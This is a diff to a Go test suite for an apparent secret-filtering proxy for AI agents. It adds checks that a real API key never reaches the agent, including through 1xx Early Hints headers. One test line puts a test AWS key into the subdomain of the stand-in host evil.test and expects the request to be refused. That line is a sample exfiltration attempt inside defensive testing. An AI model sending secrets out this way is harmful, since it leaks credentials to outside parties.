@@ -9,6 +9,8 @@ import (
 	"io"
 	"mime/multipart"
 	"net/http"
+	"net/http/httptrace"
+	"net/textproto"
 	"net/url"
 	"path/filepath"
 	"regexp"
@@ -188,7 +190,7 @@ func TestEveryPartOfARequestIsScanned(t *testing.T) {
 	if e := p.event(); e.Verdict != "forward_redacted" || len(e.Findings) != 6 {
 		t.Errorf("got %+v", e)
 	}
-	wantContains(t, p.log.String(), "--waive ")
+	p.waitForLog("--waive ")
 
 	aws := secretstest.Of("AwsAccessKey", 1)
 	c.get("https://"+aws.Text+".evil.test/").wantRefusal(t, http.StatusForbidden, "credential detected", "cannot be redacted")
@@ -218,6 +220,7 @@ func TestTheAgentHoldsOnlyAPlaceholder(t *testing.T) {
 	keyFile := writeFile(t, t.TempDir(), "key", first+"\n")
 	o := startOrigin(t, func(w http.ResponseWriter, r *http.Request) {
 		w.Header().Set("X-Echo", r.Header.Get("Authorization"))
+		w.WriteHeader(http.StatusEarlyHints)
 		w.Header().Set("Content-Encoding", "gzip")
 		_, _ = io.WriteString(w, encode(t, "gzip", "bad key: "+r.Header.Get("Authorization")))
 	})
@@ -226,8 +229,13 @@ func TestTheAgentHoldsOnlyAPlaceholder(t *testing.T) {
 	p.start(append(o.flags(), configFlag(t, "credentials:\n  - {name: openai, file: "+keyFile+", hosts: [api.openai.com, plain.test], agents: [..coder], placeholder: stand-in-key, exclusive: true}"))...)
 	const placeholder = "Authorization: Bearer stand-in-key"
 	arrivesAs := func(c *client, url string) string {
-		got := c.get(url, placeholder)
-		if seen := got.body + got.header.Get("X-Echo"); strings.Contains(seen, first) || strings.Contains(seen, second) {
+		var early string
+		trace := &httptrace.ClientTrace{Got1xxResponse: func(_ int, header textproto.MIMEHeader) error {
+			early = header.Get("X-Echo")
+			return nil
+		}}
+		got := c.try(request(http.MethodGet, url, "", placeholder).WithContext(httptrace.WithClientTrace(t.Context(), trace)))
+		if seen := early + got.body + got.header.Get("X-Echo"); strings.Contains(seen, first) || strings.Contains(seen, second) {
 			t.Errorf("the agent saw the key in %q", seen)
 		}
 		if got.status != http.StatusOK {
